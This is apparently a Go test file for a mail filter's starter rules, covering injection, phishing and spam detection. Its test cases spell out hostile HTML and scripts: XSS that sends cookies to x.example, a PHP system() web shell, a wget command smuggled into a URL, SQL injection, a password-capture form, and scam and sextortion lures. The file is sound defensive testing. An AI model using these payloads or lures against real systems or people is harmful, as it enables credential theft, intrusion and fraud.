package manage_test

import (
	"encoding/base64"
	"log/slog"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/mailkeep/mailkeep/internal/base/config"
	"github.com/mailkeep/mailkeep/internal/base/model"
	"github.com/mailkeep/mailkeep/internal/daemon"
	"github.com/mailkeep/mailkeep/internal/mail/filter"
	"github.com/mailkeep/mailkeep/internal/mail/manage"
)

// starterCheck judges mail by the starter rules, at the default thresholds.
func starterCheck(t *testing.T) func(raw string) filter.Finding {
	t.Helper()
	cfg, err := config.Load(config.Sources{Flags: map[string]string{"data_dir": t.TempDir()}})
	if err != nil {
		t.Fatal(err)
	}
	db, err := daemon.OpenStore(cfg)
	if err != nil {
		t.Fatal(err)
	}
	defer db.Close()
	if err := db.Migrate(t.Context()); err != nil {
		t.Fatal(err)
	}
	service := manage.Service{Config: cfg, DB: db, Now: time.Now, Log: slog.New(slog.DiscardHandler)}
	service.Judge = func() *filter.Judge { return filter.NewJudge(cfg) }
	checker, err := service.Checker(t.Context(), manage.CheckInput{})
	if err != nil {
		t.Fatal(err)
	}
	return func(raw string) filter.Finding {
		finding, err := checker.Check(t.Context(), []byte(raw))
		if err != nil || len(finding.TimedOut) > 0 {
			t.Fatalf("error %v, timed out %v", err, finding.TimedOut)
		}
		return finding
	}
}

func plainMail(body string) string {
	return "Subject: Hello\nContent-Type: text/plain; charset=utf-8\n\n" + body + "\n"
}

func htmlMail(body string) string {
	return "Subject: Hello\nContent-Type: text/html; charset=utf-8\n\n<p>Hello</p>" + body + "\n"
}

func htmlAttachment(page string) string {
	return "Subject: Invoice\nContent-Type: multipart/mixed; boundary=b\n\n--b\n\nSee the file.\n--b\n" +
		"Content-Type: application/octet-stream; name=invoice.htm\nContent-Transfer-Encoding: base64\n\n" +
		base64.StdEncoding.EncodeToString([]byte(page)) + "\n--b--\n"
}

func TestStarterRulesFindInjection(t *testing.T) {
	t.Parallel()
	check := starterCheck(t)
	const code, html = model.CodeInjectionThreat, model.HTMLInjectionThreat
	for _, c := range []struct {
		mail   string
		kind   model.ThreatType
		action model.Action
	}{
		{htmlMail(`<script>alert(document.cookie)</script>`), code, model.Reject},
		{htmlMail(`<SCRIPT>new Image().src="//x.example/?c="+document.cookie</SCRIPT>`), code, model.Reject},
		{htmlMail(`<script type="text/javascript" type="application/ld+json">eval(atob("YQ=="))</script>`), code, model.Reject},
		{htmlMail(`<script>alert('x')</script>`), code, model.Tag},
		{htmlMail(`<img src=x onerror=alert(1)>`), code, model.Reject},
		{htmlMail("<svg/OnLoad\n=\n'fetch(\"//x.example\")'>"), code, model.Reject},
		{htmlMail(`<body onload="steal()">`), code, model.Tag},
		{htmlMail(`<a href="jav&#x09;ascript:alert(1)">x</a>`), code, model.Reject},
		{htmlMail(`<a href=" javascript:steal()">x</a>`), code, model.Tag},
		{htmlMail(`<a href="vbscript:msgbox(1)">x</a>`), code, model.Tag},
		{htmlMail(`<?php system($_GET['c']); ?>`), code, model.Reject},
		{htmlMail(`<?php echo 1 ?>`), code, model.Tag},
		{htmlMail(`<!--#exec cmd="id" -->`), code, model.Tag},
		{htmlMail(`<iframe src="data:text/html;base64,PHNjcmlwdD4="></iframe>`), html, model.Reject},
		{htmlMail(`<object data="javascript:go()"></object>`), html, model.Reject},
		{htmlMail(`<embed src="data:image/svg+xml;base64,PHN2Zz4=">`), html, model.Reject},
		{htmlMail(`<a href="data:text/html,<h1>Sign in</h1>">x</a>`), html, model.Tag},
		{htmlAttachment(`<form action="https://x.example/p"><input type=PASSWORD name=p></form>`), html, model.Tag},
		{htmlAttachment(`<script>a.href=URL.createObjectURL(new Blob([atob(d)]));a.click()</script>`), code, model.Tag},
		{htmlAttachment(`<script>document.write(unescape("%3Ch1"))</script>`), code, model.Reject},
		{htmlAttachment(`<script>window.location.href="https://x.example"</script>`), code, model.Tag},

		// These are only logged: honest mail has them too, or they harm no reader.
		{htmlMail(`<script src="https://x.example/a.js"></script>`), code, model.Accept},
		{htmlMail(`<script>setTimeout(next, 100)</script>`), code, model.Accept},
		{htmlMail(`<img src="a.png" onerror="this.style.display='none'">`), code, model.Accept},
		{htmlMail(`<a href="javascript:void(0)">x</a>`), code, model.Accept},
		{htmlMail(`<a href="https://x.example/?id=1+UNION+SELECT+pw">x</a>`), code, model.Accept},
		{htmlMail(`<a href="https://x.example/?id=1';DROP TABLE users">x</a>`), code, model.Accept},
		{htmlMail(`<a href="https://x.example/?f=a;wget%20x.example/s">x</a>`), code, model.Accept},
		{htmlMail(`<p style="width:expression(go())">x</p>`), code, model.Accept},
		{htmlMail(`<style>p{behavior:url(a.htc)}</style>`), code, model.Accept},
		{htmlMail(`<!--#include virtual="/a" -->`), code, model.Accept},
		{htmlMail(`<iframe src="https://x.example/video"></iframe>`), html, model.Accept},
		{htmlMail(`<base href="https://x.example/">`), html, model.Accept},
		{htmlMail(`<meta content="0;url=https://x.example" http-equiv=Refresh>`), html, model.Accept},
		{htmlMail(`<form action="https://x.example/poll"><input name=a></form>`), html, model.Accept},
	} {
		got := check(c.mail)
		if got.Action != c.action || !slices.ContainsFunc(got.Hits, func(h model.Hit) bool { return h.Type == c.kind }) {
			t.Errorf("%s\ngot %+v, want %s with a %s", c.mail, got, c.action, c.kind)
		}
	}
}

func TestStarterRulesIgnoreTalkOfCode(t *testing.T) {
	t.Parallel()
	check := starterCheck(t)
	for _, mail := range []string{
		plainMail("Please include the update when you set the agenda. We require it by Friday."),
		plainMail("I ran DROP TABLE old; INSERT INTO t SELECT 1 UNION SELECT 2; UPDATE t SET a = 1."),
		plainMail(`The report shows <script>alert(document.cookie)</script>, <img onerror="alert(1)"> and <?php system($x); ?>.`),
		htmlMail(`<pre>&lt;script&gt;alert(document.cookie)&lt;/script&gt; &lt;a href="javascript:go()" onload="x()"&gt;</pre>`),
		htmlMail(`<p>Learn JavaScript: the good parts. Then drop table manners.</p><img src="a.png" alt="javascript: a guide">`),
		htmlMail(`<script type="application/ld+json">{"@type":"Event","name":"Weather alert (north)"}</script>`),
		htmlMail(`<?xml version="1.0"?><!--[if mso]><style>v\:* {behavior:url(#default#VML);}</style><![endif]-->` +
			`<style>html{scroll-behavior:smooth}</style><img src="data:image/png;base64,AAAA">`),
	} {
		if got := check(mail); len(got.Hits) > 0 {
			t.Errorf("%s\ngot %+v, want no hit", mail, got.Hits)
		}
	}
}

func TestStarterRulesPassHonestMail(t *testing.T) {
	t.Parallel()
	check := starterCheck(t)
	for _, body := range []string{
		"Welcome! Click the button below to verify your account.",
		"We noticed unusual sign-in activity. If this was not you, please confirm your identity.",
		"Your card was declined. Update your payment method to avoid service suspension.",
		"Your parcel could not be delivered today. We will try again tomorrow.",
		"Your mailbox is almost full. Your password expires today, too.",
		"Please name your next of kin on the form, and keep this confidential.",
		"Our bank details have changed; please call your usual contact to check them.",
		"Bitte bestätigen Sie Ihr Konto, um die Anmeldung abzuschließen.",
		"Wir haben eine ungewöhnliche Anmeldung bemerkt. Ihr Konto wurde vorübergehend gesperrt.",
		"Ihr Paket konnte nicht zugestellt werden und liegt in der Filiale.",
		"Unsere Bankverbindung hat sich geändert. Vielen Dank für Ihre Spende von 50 Euro.",
	} {
		if got := check(plainMail(body)); got.Action != model.Accept {
			t.Errorf("%s\ngot %+v", body, got)
		}
	}
}

func TestStarterRulesCatchBadMail(t *testing.T) {
	t.Parallel()
	check := starterCheck(t)
	const gtube = "XJS*C4JDBQADN1.NSBN3*2IDNEN*GTUBE-STANDARD-ANTI-UBE-TEST-EMAIL*C.34X"
	for body, want := range map[string]model.Action{
		gtube: model.Reject,
		"Dear valued customer, your account has been suspended. Click here to verify your identity.":               model.Tag,
		"Dear mailbox user, your password expires today. Use the link to keep your current password.":              model.Tag,
		"Your parcel is on hold. Pay the redelivery fee of $1.99.":                                                 model.Tag,
		"Your wallet needs attention. Verify your wallet now and enter your 12-word recovery phrase.":              model.Tag,
		"I hacked your device and I recorded you. Pay my bitcoin wallet or I send the video to all your contacts.": model.Reject,
		"Are you free? Buy five Apple gift cards for me, scratch off the back and keep this between us.":           model.Tag,
		"My late client left 12 million US dollars. I will present you as next of kin. This is 100% risk free.":    model.Reject,
		"Buy Viagra today, no prescription needed.":                                                                model.Tag,
		"Ihr Konto wurde eingeschränkt. Bestätigen Sie Ihre Daten, um eine dauerhafte Sperrung zu vermeiden.":      model.Tag,
		"Ihre pushTAN-Registrierung läuft morgen ab. Aktualisieren Sie jetzt Ihre Daten.":                          model.Tag,
		"Ihre Sendung wurde zurückgehalten. Zahlen Sie die ausstehenden Zollgebühren.":                             model.Tag,
		"Ich habe Ihr Gerät gehackt. Ich habe Sie dabei gefilmt und sende das Video an alle Ihre Kontakte.":        model.Reject,
		"Einsame Frauen in deiner Nähe! Dazu 50 Freispiele.":                                                       model.Tag,
		"Heiße Singles in Ihrer Nähe und Kredit ohne Schufa.":                                                      model.Tag,
	} {
		if got := check(plainMail(body)); got.Action != want {
			t.Errorf("%s\ngot %+v, want %s", body, got, want)
		}
	}
}

func TestNoStarterPhraseActsAlone(t *testing.T) {
	t.Parallel()
	pack, err := os.ReadFile("starter.csv")
	if err != nil {
		t.Fatal(err)
	}
	phrases := 0
	for line := range strings.Lines(string(pack)) {
		cells := strings.Split(strings.TrimSpace(line), ",")
		score, category := cells[len(cells)-3], cells[len(cells)-2]
		if !slices.Contains([]string{"phishing", "fraud", "spam"}, category) {
			continue
		}
		phrases++
		if !slices.Contains([]string{"1", "1.5", "2", "2.5", "3", "4"}, score) {
			t.Errorf("a phrase must score less than a tag takes: %s", line)
		}
	}
	if phrases == 0 {
		t.Error("found no phrases")
	}
}

func TestStarterRulesOnTheCorpus(t *testing.T) {
	t.Parallel()
	dir := os.Getenv("CORPUS_DIR")
	if dir == "" {
		t.Skip("CORPUS_DIR is not set")
	}
	check := starterCheck(t)
	verdicts := func(folders string) (total int, count map[model.Action]int) {
		paths, _ := filepath.Glob(filepath.Join(dir, folders, "*.txt"))
		count = map[model.Action]int{}
		for _, path := range paths {
			raw, err := os.ReadFile(path)
			if err != nil {
				t.Fatal(err)
			}
			count[check(string(raw)).Action]++
		}
		t.Logf("%s: %d messages, %v", folders, len(paths), count)
		return len(paths), count
	}
	verdicts("spam-*")
	if total, good := verdicts("*-ham-*"); total != 4150 || good[model.Reject] > 0 || good[model.Tag] > 8 {
		t.Errorf("of %d good messages: %v; want 4150, none rejected and at most 8 tagged", total, good)
	}
}
